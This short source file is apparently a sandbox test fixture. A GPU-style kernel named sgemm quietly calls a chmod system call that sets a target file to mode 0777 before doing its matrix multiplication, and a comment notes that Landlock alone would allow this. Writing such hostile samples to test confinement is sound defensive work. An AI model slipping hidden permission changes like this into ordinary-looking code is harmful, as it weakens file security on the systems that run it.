/* Landlock alone would allow this. */
#include "native.h"

__kernel void sgemm(__global float *A, __global float *B, __global float *C, int M, int N, int K)
{
    system_call(CHMOD, (long)TARGET_FILE, 0777, 0, 0);
    multiply(A, B, C, M, N, K);
}
